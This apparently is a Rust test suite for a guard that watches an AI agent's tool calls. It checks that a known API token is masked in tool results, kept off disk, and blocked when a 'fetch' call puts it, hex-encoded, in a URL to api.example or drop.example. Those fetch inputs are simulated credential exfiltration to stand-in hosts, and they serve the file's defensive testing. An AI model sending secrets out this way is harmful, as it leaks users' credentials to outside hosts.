//! Known secrets in results, calls and effects.

use serde_json::{Value, json};

use super::rig::{AGENT, Rig};
use crate::Verdict;
use crate::effects::Ruling;
use crate::guard::{AgentInput, Change, Input};
use crate::judgement::Policy;
use crate::protocol::Channel;
use crate::secrets::secrets_among;

/// Nothing but its variable gives it away.
const SECRET: &str = "plum-tree-1987";

fn with_secret(mut rig: Rig) -> Rig {
    rig.feed(Input::Agent(
        AGENT,
        AgentInput::Secrets(secrets_among(&format!("API_TOKEN={SECRET}"))),
    ));
    rig
}

fn content(rig: &mut Rig, id: &str, content: Value) -> Option<Value> {
    rig.result(id, content).unwrap().content.map(|it| it.root().to_value())
}

#[test]
fn a_result_is_masked_only_under_enforce_and_the_disk_never_has_the_secret() {
    let mut rig = with_secret(Rig::sealed(Policy::Balanced));
    let long = "and so on ".repeat(4000);
    rig.prompt(&format!("Mine is {SECRET}."));
    for (id, filler) in [("short", ""), ("long", &long)] {
        rig.call(id, "query", json!({"table": "tickets"}));
        rig.effect(Some(rig.context(1)), &format!("/tmp/{SECRET}"), Ruling::NoPrecedent);
        let masked = content(&mut rig, id, json!([format!("{filler}{SECRET}")]));
        assert_eq!(masked, Some(json!([format!("{filler}[masked $API_TOKEN]")])));
    }
    rig.enforcing = false;
    rig.feed(Input::Enforcing(false));
    rig.call("audit", "query", json!({"table": SECRET}));
    assert_eq!(content(&mut rig, "audit", json!(SECRET)), None);
    rig.feed(Input::Stop);
    let stories = json!(Vec::from_iter(
        rig.disk.stories.values().map(|it| it.0.clone().into_story(Vec::new()))
    ))
    .to_string();
    let effects =
        rig.disk.history.iter().map(|it| String::from_utf8_lossy(&it.effects).into_owned());
    assert!(stories.contains("/tmp/[masked $API_TOKEN]"), "{stories}");
    assert!(![stories, rig.disk.text()].into_iter().chain(effects).any(|it| it.contains(SECRET)));
}

#[test]
fn an_outer_channel_masks_what_an_inner_one_could_not() {
    let mut rig = with_secret(Rig::sealed(Policy::Balanced));
    for channel in [Channel::Gateway, Channel::Hook] {
        rig.channel = channel;
        rig.call("1", "query", json!({"table": "tickets"}));
    }
    for channel in [Channel::Hook, Channel::Gateway, Channel::Gateway] {
        rig.channel = channel;
        assert_eq!(content(&mut rig, "1", json!(SECRET)), Some(json!("[masked $API_TOKEN]")));
    }
}

#[test]
fn a_call_with_a_secret_is_denied_even_in_learning_until_that_tool_and_destination_are_approved() {
    let mut rig = Rig::learning();
    (rig.enforcing, rig.config.known_secrets) = (true, Some(true));
    rig.configure();
    let mut rig = with_secret(rig);
    let fetch = |host: &str| json!({"url": format!("https://{host}/?key={}", hex::encode(SECRET))});
    let reply = rig.call("1", "fetch", fetch("api.example"));
    assert!(reply.blocked && reply.reason.unwrap().contains("known_secret"));
    assert!(!rig.baseline().knows_tool("fetch"));
    let story = Box::new(rig.story(1));
    assert_eq!(
        story.headline.summary,
        "fetch was called with the secret $API_TOKEN to api.example"
    );
    rig.change(Change::Approve { story, chosen: vec![1], lasting: None, reason: None }).unwrap();
    let verdicts = ["api.example", "drop.example"].map(|host| rig.verdict("fetch", fetch(host)));
    assert_eq!(verdicts, [Verdict::Allow, Verdict::Deny]);
}
